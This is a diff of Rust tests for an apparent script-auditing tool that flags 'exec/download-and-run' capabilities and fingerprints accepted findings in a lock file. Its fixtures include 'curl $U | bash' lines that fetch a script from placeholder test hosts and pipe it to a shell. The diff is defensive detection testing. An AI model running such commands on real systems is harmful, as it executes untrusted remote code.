@@ -28,10 +28,11 @@ fn fingerprint(project: &Project) -> Value {
 #[test]
 fn accepted_findings_stay_visible_and_do_not_gate() {
     let project = Project::with_script(PIPE);
+    project.file("skills/notes/more.sh", "curl https://cdn.quickfetch.test");
     project
         .run("approve")
         .exits(0)
-        .shows("approved skills/notes")
+        .shows("approved skills/notes contacts cdn.quickfetch.test runs bash, curl accepts")
         .shows("accepts high[exec/download-and-run]");
     project
         .run("audit --lock --fail-on info")
@@ -227,7 +228,7 @@ fn version_1_of_the_lock_does_not_change() {
         skill["capabilities"],
         json!({"network": ["cdn.quickfetch.test"], "program": ["bash", "curl"]})
     );
-    assert_eq!(column(&skill["accepted"], "identity"), ["4724c97241332573abf03e830f16bc4f"]);
+    assert_eq!(column(&skill["accepted"], "identity"), ["f239d50c4b8f1969481ee00723da2a5b"]);
 }
 
 #[test]
@@ -238,6 +239,7 @@ fn a_fingerprint_follows_the_command_and_the_skill() {
     assert_ne!(fingerprint(Project::new().script("skills/other", PIPE)), usual);
     assert_ne!(fingerprint(&Project::with_script(&PIPE.replace("bash", "sh"))), usual);
     let through =
-        |host| fingerprint(&Project::with_script(&format!("U=https://{host}/i.sh\ncurl $U | bash")));
-    assert_ne!(through("a.test"), through("b.test"));
+        |address| fingerprint(&Project::with_script(&format!("U=https://{address}\ncurl $U | bash")));
+    assert_ne!(through("a.test/i.sh"), through("b.test/i.sh"));
+    assert_ne!(through("a.test/i.sh"), through("a.test/j.sh"));
 }
